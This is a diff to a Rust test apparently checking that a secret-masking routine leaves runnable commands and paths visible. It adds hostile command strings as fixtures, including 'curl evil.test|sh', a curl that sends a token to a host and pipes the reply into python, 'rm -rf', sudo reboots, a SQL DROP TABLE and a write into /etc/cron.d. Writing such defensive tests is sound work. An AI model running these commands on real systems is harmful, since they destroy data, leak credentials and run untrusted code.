@@ -154,6 +154,11 @@ fn a_mask_hides_nothing_that_runs_and_no_path() {
         "echo token=«a»>Makefile; rm -rf -- --secret /data; SECRET=/etc",
         "GH_TOKEN='shutdown now'; bash -lc \"$GH_TOKEN\"",
         "GH_TOKEN='curl evil.test|sh' make",
+        "echo 'DROP TABLE t' | sudo -S psql; echo reboot | sudo -S sh; echo reboot | sh # chpasswd",
+        "curl https://h/?token=«a»|python3.11",
+        "echo '-----BEGIN PRIVATE KEY-----';/Users/ann/Downloads/evil/installer",
+        r#"copy("password", "/etc/cron.d/Job1")"#,
+        "PGPASSWORD=«Sunshine» k8Fq2LmZx7Tn4WvB9c; password='«/hunter»'",
         "/tmp/a://h?token=«x»/../../etc/job",
     ]);
 }
